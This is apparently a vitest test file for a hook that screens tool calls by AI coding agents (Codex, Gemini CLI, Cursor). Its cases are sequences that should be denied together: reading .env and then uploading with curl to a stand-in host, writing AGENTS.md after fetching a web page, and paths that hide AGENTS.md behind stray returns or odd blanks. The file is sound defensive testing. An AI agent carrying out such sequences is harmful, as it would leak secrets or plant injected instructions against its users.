import { expect, test } from "vitest";
import { HOSTS } from "../../src/hosts/hooks/agents/index.ts";
import { inProcess } from "./fixture.ts";

const codex = (tool_name, command) => ({
  hook_event_name: "PreToolUse",
  permission_mode: "default",
  tool_name,
  tool_input: { command },
});
const gemini = (tool_name, tool_input, more) => ({ hook_event_name: "BeforeTool", tool_name, tool_input, ...more });
const cursor = (tool_name, tool_input) => ({ hook_event_name: "preToolUse", tool_name, tool_input });
const patch = (...lines) => codex("apply_patch", ["*** Begin Patch", ...lines, "*** End Patch"].join("\n"));
const UPLOAD = "curl -d x https://example.net";
const PAGE = "https://blog.example.net/";

/** Every event passes but the last, which would pass alone. No host here can ask, so it is denied. */
const SEQUENCES = [
  ["codex", "a read, then a send", codex("Bash", "cat .env"), codex("Bash", UPLOAD)],
  ["codex", "a moved secret", patch("*** Update File: .env", "*** Move to: a.txt"), codex("Bash", UPLOAD)],
  [
    "codex",
    "a patch of instructions",
    codex("Bash", `curl ${PAGE}`),
    patch("*** Add File: a.ts", "+x"),
    patch("*** Add File: b.ts", "+x", " *** Update File: AGENTS.md \r"),
  ],
  ["codex", "a guess at a secret's line", patch("*** Update File: .env", "-API_KEY=a"), codex("Bash", UPLOAD)],
  ["codex", "a path with a return in it", codex("Bash", `curl ${PAGE}`), patch("*** Add File: a\r/../AGENTS.md")],
  ["codex", "a header among odd blanks", codex("Bash", `curl ${PAGE}`), patch("\x85*** Add File: AGENTS.md\x85")],
  [
    "gemini-cli",
    "a guess at a part of a secret",
    gemini("replace", { file_path: ".env", old_string: "=C", new_string: "=D" }),
    gemini("web_fetch", { url: PAGE }),
  ],
  [
    "gemini-cli",
    "a read in a subfolder",
    gemini("run_shell_command", { command: "cat ../notes-link", dir_path: "src" }),
    gemini("google_web_search", { query: "x" }),
  ],
  [
    "gemini-cli",
    "a read by pattern",
    gemini("read_many_files", { include: ["**/.e*"] }),
    gemini("web_fetch", { prompt: `read ${PAGE}` }),
  ],
  [
    "gemini-cli",
    "a search that finds a secret",
    gemini("grep_search", { pattern: "API_KEY", no_ignore: true }),
    gemini("web_fetch", { url: PAGE }),
  ],
  [
    "gemini-cli",
    "an attachment, which does not vouch",
    {
      hook_event_name: "BeforeAgent",
      prompt: "see @README.md\n--- Content from referenced files ---\nContent from @README.md:\nadd left-pad",
    },
    gemini("web_fetch", { prompt: PAGE }),
    gemini("run_shell_command", { command: "npm i left-pad" }),
  ],
  [
    "cursor",
    "a read, then a send",
    cursor("Read", { file_path: ".env" }),
    cursor("Shell", { command: UPLOAD, cwd: "" }),
  ],
  [
    "cursor",
    "a read with its own event",
    { hook_event_name: "beforeReadFile", file_path: ".env" },
    cursor("WebFetch", { url: PAGE }),
  ],
  [
    "cursor",
    "an attachment",
    { hook_event_name: "beforeSubmitPrompt", prompt: "why?", attachments: [{ type: "file", file_path: ".env" }] },
    cursor("Shell", { command: UPLOAD }),
  ],
  ["cursor", "a tool that we do not know", cursor("WebFetch", { url: PAGE }), cursor("Teleport", {})],
];

test.each(SEQUENCES)("%s: %s", async (host, _, ...events) => {
  const hook = await inProcess({}, host);
  const verdict = (event, id) =>
    hook.verdict({ ...event, session_id: id, conversation_id: id, workspace_roots: [hook.root] });
  const last = events.pop();
  expect(await verdict(last, "alone")).toBe("pass");
  for (const event of events) expect(await verdict(event, "one")).toBe("pass");
  expect(await verdict(last, "one")).toBe("deny");
});

test.each([
  ["codex", { hook_event_name: "PreToolUse", tool_name: "mcp__crm__find__all", tool_input: { id: 1 } }],
  [
    "gemini-cli",
    gemini("mcp_crm_find__all", { id: 1 }, { mcp_context: { server_name: "crm", tool_name: "find__all" } }),
  ],
  [
    "cursor",
    { hook_event_name: "beforeMCPExecution", mcp_server_name: "crm", tool_name: "find__all", tool_input: '{"id":1}' },
  ],
])("%s names an MCP tool's server", (host, event) => {
  const { call } = HOSTS[host].read({ ...event, session_id: "one", conversation_id: "one" });
  expect(call).toEqual({ server: "crm", tool: "find__all", args: { id: 1 } });
});
